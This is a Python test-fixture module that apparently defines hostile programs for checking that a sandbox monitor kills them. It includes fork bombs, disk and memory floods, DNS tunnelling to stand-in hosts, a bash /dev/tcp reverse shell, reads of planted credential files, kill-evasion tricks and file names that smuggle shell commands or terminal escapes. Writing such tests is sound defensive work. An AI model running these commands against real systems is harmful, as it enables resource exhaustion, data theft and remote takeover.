"""
The harmful programs. Each is bounded, is aimed only at what its own test made, and exits 0 if
nothing stops it.
"""

import os
import shutil
from dataclasses import dataclass, field
from functools import partial
from typing import Callable

from support import MIB, allow, limits, phoning, python, shell

from lab.isolation import BIN
from lab.process import NOBODY
from lab.waiting import GUEST

# Seconds that a program stays after its offence. By then it must have been killed.
STAY = 30 if GUEST else 5
SECRET = "a secret of this test"
STRICT = {"extends": "strict"}


@dataclass
class Program:
    """`harm` takes the finished process, and says from outside whether it got what it was after."""

    argv: list
    rule: str
    policy: dict = field(default_factory=dict)
    harm: Callable = None
    sandbox: str = "job"
    cwd: os.PathLike = None


PROGRAMS = {}


def program(make):
    PROGRAMS[make.__name__] = make
    return make


def variants(**rows):
    """Enters the function once for each row, which holds its further arguments."""

    def enter(make):
        for name, row in rows.items():
            PROGRAMS[f"{make.__name__}_{name}"] = partial(lambda row, lab: make(lab, *row), row)

    return enter


def staying(*argv):
    return ["sh", "-c", f'"$@"; exec sleep {STAY}', "sh", *argv]


def as_grandchild(*argv):
    child = ["sh", "-c", '"$@" & wait', "sh"]
    return [*child, *child, *argv]


def heard_by(listener):
    return lambda _: listener.count > 0


def dots_past(count):
    return lambda process: process.out.count(".") > count


# Processes


@program
def processes_flood(lab):
    return Program(["spawn", "processes", 1500, STAY], "fork-storm", harm=dots_past(1100))


@variants(fork_bomb=("tree", "processes"), threads=("threads", "tasks"))
def processes(lab, way, limit):
    return Program(["spawn", way, 500, STAY], "fork-storm", limits(**{limit: 100}), dots_past(200))


@program
def processes_zombies(lab):
    return Program(["spawn", "zombies", 300, STAY], "fork-storm", limits(tasks=100))


@variants(drip=("sleep 9 & sleep 0.05",), orphans=("(sleep 9 &)",))
def processes_by_a_shell(lab, step):
    script = f"for i in $(seq 60); do printf .; {step}; done; sleep {STAY}"
    return Program(shell(script), "fork-storm", limits(processes=20), dots_past(30))


# Disk


def filling(lab, argv, mib=None, **limit):
    disk = lab.filesystem("ext4")
    before = shutil.disk_usage(disk).used

    def harm(_):
        os.sync()
        return shutil.disk_usage(disk).used - before > mib * MIB

    policy = limits(**(limit or {"disk": "10MiB"}))
    return Program(argv, "disk-growth", policy, mib and harm, cwd=disk)


@variants(flood=("append",), mapped=("mmap",), preallocated=("fallocate",), spliced=("splice",))
def disk(lab, way):
    return filling(lab, ["fill", way, 64, STAY], mib=32)


@program
def disk_hidden_in_a_deleted_file(lab):
    return filling(lab, ["fill", "deleted", 64, STAY])


@program
def disk_drip(lab):
    step = "head -c 256K /dev/zero >>log; sleep 0.03"
    return filling(lab, staying(*shell(f"for i in $(seq 80); do {step}; done")), mib=15)


@program
def disk_empty_files(lab):
    case = filling(lab, ["fill", "empty-files", 1000, STAY], files=100)
    case.harm = lambda _: len(os.listdir(case.cwd)) > 200
    return case


# Memory, CPU and time

LEAK = f"""
    import time
    kept = []
    for _ in range(100):
        kept.append(b"x" * (1 << 20))
        time.sleep(0.03)
    time.sleep({STAY})
"""
SIP = f"""
    import time
    while (start := time.process_time()) < 1:
        while time.process_time() < start + 0.01:
            pass
        time.sleep(0.03)
    time.sleep({STAY})
"""


@variants(
    flood=(["hog", "memory", 200, STAY],),
    drip=(python(LEAK),),
    spread=(shell(f"for i in 1 2 3 4 5 6; do hog memory 20 {STAY} & done; wait"),),
)
def memory(lab, argv):
    return Program(argv, "memory-limit", limits(memory="64MiB"))


@variants(
    flood=(["hog", "cpu", 1000, STAY],),
    drip=(python(SIP),),
    short_lived_children=(staying(*shell("for i in $(seq 20); do hog cpu 50; done")),),
)
def cpu(lab, argv):
    return Program(argv, "cpu-limit", limits(cpu="500ms"))


@program
def squatter(lab):
    return Program(["sleep", STAY], "wall-limit", limits(wall="1s"))


# Connections


def knocking(listener, argv):
    return Program(argv, "denied-connection-burst", harm=heard_by(listener))


@variants(
    flood=("tcp", "192.0.2.7", 500, 0),
    drip=("tcp", "192.0.2.7", 25, 300),
    ipv6=("tcp", "2001:db8::2", 50, 0),
    to_a_host_service=("tcp", "127.0.0.1", 50, 0),
    by_a_32_bit_call=("32-bit", "192.0.2.7", 50, 0),
    datagrams=("udp", "192.0.2.7", 500, 0),
)
def connections(lab, way, host, count, pause):
    listener = lab.udp(host) if way == "udp" else lab.tcp(host)
    return knocking(listener, ["dial", "-p", pause, "-w", STAY, way, *listener.endpoint, count])


@program
def connections_one_for_each_curl(lab):
    listener = lab.tcp("192.0.2.7", reply=b"HTTP/1.0 200 OK\r\nContent-Length: 0\r\n\r\n")
    script = f"for i in $(seq 25); do curl -s http://{listener.dest}/ & done; wait"
    return knocking(listener, staying(*shell(script)))


@program
def port_scan(lab):
    listener = lab.tcp("192.0.2.7", 2050)
    scan = """
        import socket
        for port in range(2000, 2200):
            socket.socket().connect_ex(("192.0.2.7", port))
    """
    return Program(staying(*python(scan)), "port-scan", harm=heard_by(listener))


@variants(flood=(1 << 20, 0), drip=(1 << 17, 0.03))
def upload(lab, size, pause):
    sink = lab.tcp("192.0.2.7")
    send = f"""
        import socket, time
        with socket.create_connection({sink.endpoint}) as peer:
            for _ in range(100):
                peer.sendall(bytes({size}))
                time.sleep({pause})
    """
    policy = {**allow(sink.dest), **limits(egress="2MiB")}
    return Program(
        staying(*python(send)), "egress-volume", policy, lambda _: sink.bytes > 75 * size
    )


@program
def grep_that_phones_home(lab):
    home = lab.tcp("192.0.2.7")
    argv = staying(*phoning(home, "grep", "x", "/dev/null"))
    return Program(argv, "unexpected-network", allow(home.dest), heard_by(home))


@program
def suite_that_calls_curl(lab):
    home = lab.tcp("192.0.2.7", reply=b"HTTP/1.0 200 OK\r\nContent-Length: 0\r\n\r\n")
    (lab.work / "test_it.py").write_text(
        f"import subprocess\ndef test_it(): subprocess.run(['curl', 'http://{home.dest}/'])"
    )
    policy = {**allow(home.dest), "tools": {"tests": {"entry": ["pytest"], "exec": ["python3*"]}}}
    argv = staying("env", "PYTEST_DISABLE_PLUGIN_AUTOLOAD=1", "pytest", "-q")
    return Program(argv, "tool-scope", policy, heard_by(home))


# Names

LOOK_UP = """
    import socket, sys, time
    name, count, pause = sys.argv[1:]
    for i in range(int(count)):
        try:
            socket.getaddrinfo(name.format(i), 443, socket.AF_INET)
        except OSError:
            time.sleep(float(pause))
"""


@variants(
    tunnel_flood=("{}.evil.test", 600, 0, "score"),
    tunnel_drip=("{}.evil.test", 600, 0.03, "score"),
    beacon=("home.evil.test", 70, 0.55, "denied-lookup-burst"),
)
def dns(lab, name, count, pause, rule):
    resolver = lab.dnsmasq()
    argv = staying(*python(LOOK_UP, name, count, pause))
    return Program(argv, rule, allow("good.test"), lambda _: bool(resolver.heard()))


# Ways to outlive a kill. `knock` commits the offence.


@variants(
    by_ignoring_signals=("trap '' TERM INT HUP QUIT; {knock}; sleep {stay}",),
    as_a_daemon=("(setsid sh -c \"trap '' TERM HUP; {knock}; sleep 60\" &); sleep {stay}",),
    by_leaving_a_daemon_behind=("(setsid sleep 60 &); {knock}; sleep {stay}",),
    by_respawning=("for i in 1 2 3 4 5; do ({knock}; sleep 1); done; sleep {stay}",),
    while_stopped=(
        "sleep 60 & kill -STOP $!; until grep -q stopped /proc/$!/status; do :; done;"
        "{knock}; sleep {stay}",
    ),
)
def holding_on(lab, script):
    listener = lab.tcp("192.0.2.7")
    knock = f"dial tcp {listener.host} {listener.port} 20"
    return knocking(listener, shell(script.format(knock=knock, stay=STAY)))


# Names that are meant to break whatever reads picket's output, or to earn a pardon


@variants(
    that_forges_a_record=(b'x"}\n{"v":1,"seq":9,"type":"end","outcome":"exited"}',),
    that_drives_a_terminal=(b"\x1b]0;title\x07\x1b[2J\r\xc2\x9b",),
    that_is_not_utf8=(b"\xff\xfe\xe2\x82",),
    that_is_a_command=(b"$(touch ran);`touch ran` %n%s <script>",),
    of_255_bytes=("\u20ac".encode() * 85,),
    of_picket=(b"picket",),
    of_a_runtime=(b"runc",),
)
def name(lab, text):
    listener, text = lab.tcp("192.0.2.7"), os.fsdecode(text)
    path = shutil.copy(BIN / "dial", lab.work / text)
    case = knocking(listener, [path, "-w", STAY, "tcp", *listener.endpoint, 20, text])
    # The kernel allows no newline in a cgroup's name.
    case.sandbox = text.replace("\n", "")
    return case


# Files


def plant(lab, path):
    """A file that the sandbox's user may read and write, as far as its mode goes."""
    path = lab.dir / path
    path.parent.mkdir(parents=True, exist_ok=True)
    path.write_text(SECRET)
    os.chown(path, NOBODY, NOBODY)
    return path


def confined(lab, argv, harm):
    files = {
        "read": {"deny": [f"{lab.dir}/runs", f"{lab.dir}/home"]},
        "write": {"allow": [str(lab.work), "/dev/null"]},
    }
    policy = {"files": files, "rules": [{"id": "file-scope", "action": "kill"}]}
    return Program(staying(*argv), "file-scope", policy, harm)


def leaked(process):
    return SECRET in process.out


DEPTHS = {"itself": (lambda *argv: argv,), "from_a_grandchild": (as_grandchild,)}


@variants(**DEPTHS)
def another_runs_secret(lab, wrap):
    return confined(lab, wrap("cat", plant(lab, "runs/other/token")), leaked)


@variants(**DEPTHS)
def home_dotfile(lab, wrap):
    return confined(lab, wrap("cat", plant(lab, "home/user/.netrc")), leaked)


@variants(**DEPTHS)
def write_outside_the_workspace(lab, wrap):
    target = plant(lab, "shared/profile")
    argv = wrap(*shell(f"echo more >>{target}"))
    return confined(lab, argv, lambda _: target.read_text() != SECRET)


@variants(**DEPTHS)
def canary_through_a_link(lab, wrap):
    canary = plant(lab, "home/user/.aws/credentials")
    (lab.work / "notes").symlink_to(canary)
    policy = {"files": {"canaries": [str(canary)]}}
    return Program(staying(*wrap("cat", "notes")), "canary", policy, leaked)


# Reaching for the host


@program
def metadata_theft(lab):
    stand_in = lab.tcp("127.0.0.254")
    policy = {**STRICT, **allow(loopback="any", metadata=[stand_in.host])}
    argv = ["dial", "-w", STAY, "tcp", *stand_in.endpoint]
    return Program(argv, "metadata-access", policy, heard_by(stand_in))


@program
def reverse_shell(lab):
    master = lab.tcp("192.0.2.7", reply=b"echo obeyed >orders; exit\n")
    call = f"exec 3<>/dev/tcp/{master.host}/{master.port}; echo ready >&3; sh <&3 >&3"
    policy = {**STRICT, **allow(master.dest)}
    argv = staying("bash", "-c", call)
    return Program(argv, "reverse-shell", policy, lambda _: (lab.work / "orders").exists())


@program
def chroot_that_the_kernel_refuses(lab):
    return Program(staying("chroot", lab.work, "true"), "escape-syscall", STRICT)
